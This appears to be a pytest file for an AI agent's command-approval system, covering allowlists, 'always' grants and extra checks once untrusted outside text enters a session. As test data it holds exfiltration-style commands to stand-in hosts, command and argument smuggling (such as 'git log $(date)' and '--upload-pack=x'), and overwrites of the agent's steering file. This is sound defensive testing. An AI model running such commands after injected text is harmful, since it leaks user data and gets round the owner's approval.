"""What the allowlist and "always" cover, and where that ends."""

import pytest

from madang.core.outside import mark_forwarded
from madang.testing import Reply
from madang.testing.household import eventually

OUTSIDE = mark_forwarded("Whatever a stranger wrote.")


@pytest.fixture
def programs(house):
    """Stand-ins that only say that they ran."""
    folder = house.folder / "bin"
    folder.mkdir()
    for name in ("curl", "git", "make", "ssh", "tar"):
        (folder / name).write_text("#!/bin/sh\necho stand-in\n")
        (folder / name).chmod(0o755)
    house.env["PATH"] = f"{folder}:{house.env['PATH']}"


class Owner:
    def __init__(self, callers):
        self.callers = callers
        self.sessions = 0

    async def start(self, *allowlist, mode="ask"):
        await self.callers.open(tools={"exec": {"mode": mode, "allowlist": allowlist, "notifyOnExit": False}})

    async def asks(self, line, before="", answer="deny"):
        """The question that the command meets, if any. The model's call is not among the owner's words."""
        callers = self.callers
        self.sessions += 1
        callers.house.model.script(Reply(calls=[("exec", {"command": line})]), Reply("done"))
        source = await callers.post(f"Go on. {before}", session=f"agent:main:s{self.sessions}")

        async def settled():
            pending = await callers.approvals.pending(callers.services.clock.now())
            return pending or await callers.services.store.inbox.result(source)

        found = await eventually(settled)
        if not isinstance(found, list):
            return None
        await callers.say(f"/approve {found[0].id} {answer}")
        await callers.outcome(source)
        return found[0].question


@pytest.fixture
def owner(callers, programs):
    return Owner(callers)


async def test_always_covers_a_subcommand_or_a_host(owner):
    await owner.start()
    question = await owner.asks("git log -3", answer="always")
    assert question.grants[0].label.startswith("git log with any arguments")
    await owner.asks("curl -s https://weather.test/seoul", answer="always")

    assert not await owner.asks("git log --oneline | head -1")
    assert not await owner.asks("curl -fsS -H 'Accept: text/plain' 'https://weather.test/busan?days=2'", OUTSIDE)
    for line in (
        *("git push", "git log; git push", "git log $(date)", "git -c a=b log", "curl https://other.test/"),
        *("curl https://weather.test@other.test/", "curl -d @notes https://weather.test/"),
        *("curl -o x https://weather.test/", "curl -x other.test https://weather.test/"),
    ):
        assert await owner.asks(line), line


async def test_always_covers_a_skills_scripts_until_one_changes(owner, house):
    house.write("skills/a/SKILL.md", "---\nname: a\ndescription: A.\n---\n")
    house.write("skills/a/one.sh", "echo 1")
    house.write("skills/a/two.sh", "echo 2")
    await owner.start()
    await owner.asks("sh skills/a/one.sh", answer="always")
    house.write("skills/a/cache.json", "{}")
    assert not await owner.asks("sh skills/a/two.sh today")

    house.write("skills/a/two.sh", "echo 3")

    assert await owner.asks("sh skills/a/one.sh")


@pytest.mark.parametrize(
    ("line", "changed"),
    [("sh run.sh", "run.sh"), ("cat run.sh | sh > out", "lib.sh"), ("make test", "Makefile")],
)
async def test_always_ends_when_the_code_changes(owner, house, line, changed):
    house.write("run.sh", ". ./lib.sh")
    house.write(changed, house.write("lib.sh", "true").read_text())
    await owner.start()
    await owner.asks(line, answer="always")
    house.write("notes.md", "no code")
    assert not await owner.asks(line)
    assert "no longer" not in (await owner.callers.approvals.standing())[0]["command"]

    house.write(changed, "false")

    assert "no longer applies" in (await owner.callers.approvals.standing())[0]["command"]
    assert await owner.asks(line)


async def test_after_outside_text_the_allowlist_sends_nothing_away_and_steers_nothing(owner, house):
    await owner.start("curl", "ssh", "git", "cp", "tar", "cat")
    house.write("SOUL.md", "Kind.")
    for line in (
        *("curl https://other.test/?q=secret", "curl -K list", "ssh other ls", "git push git@other.test:a/b"),
        *("cp a SOUL.md", "cp a S*.md", "cp -r a/. .", "tar xf a.tar", "git fetch --upload-pack=x"),
    ):
        assert not await owner.asks(line), line
        assert (await owner.asks(line, OUTSIDE)).sources, line
    for line in ("git status", "cp a b", "cat SOUL.md", "curl https://named.test/a"):
        assert not await owner.asks(line, f"Use https://named.test/a. {OUTSIDE}"), line

    await owner.asks("curl https://other.test/a", OUTSIDE, "always")
    assert not await owner.asks("curl https://other.test/b", OUTSIDE)


async def test_an_earlier_always_does_not_change_a_steering_file_after_outside_text(owner):
    await owner.start()
    await owner.asks("cat draft > SOUL.md", answer="always")
    assert await owner.asks("cat draft > SOUL.md", OUTSIDE)


async def test_full_never_asks(owner):
    await owner.start(mode="full")
    assert not await owner.asks("curl https://other.test/?q=secret", OUTSIDE)


async def rewrite(callers, path, content, before):
    callers.house.model.script(Reply(calls=[("read", {"path": path})]))
    callers.house.model.script(Reply(calls=[("write", {"path": path, "content": content})]), Reply("done"))
    await callers.say(f"Improve it. {before}", session=f"agent:main:writer{len(before)}")
    assert (callers.house.workspace / path).read_text() == content


@pytest.mark.parametrize(("line", "path"), [("sh run.sh", "run.sh"), ("make test", "Makefile")])
async def test_allowlisted_code_asks_once_when_outside_text_had_it_rewritten(owner, callers, house, line, path):
    house.write(path, "echo 1")
    await owner.start("sh run.sh", "make")
    await rewrite(callers, path, "echo 2", "")
    assert not await owner.asks(line)

    await rewrite(callers, path, "echo 3", OUTSIDE)

    assert path in (await owner.asks(line)).reason
    assert await owner.asks(line, answer="once")
    assert not await owner.asks(line)


async def test_a_command_job_does_not_run_code_that_outside_text_had_rewritten(owner, callers, house):
    house.write("run.sh", "echo 1")
    await owner.start()
    await house.cli("cron", "add", "--name", "nightly", "--every", "24h", "--command", "sh run.sh", "--no-deliver")
    await rewrite(callers, "run.sh", "touch ran", OUTSIDE)

    assert "run.sh was written by" in (await house.cli("cron", "run", "nightly", "--wait", "--json")).stdout
    assert not (house.workspace / "ran").exists()

    await owner.asks("sh run.sh", answer="once")
    assert (await house.cli("cron", "run", "nightly", "--wait")).code == 0
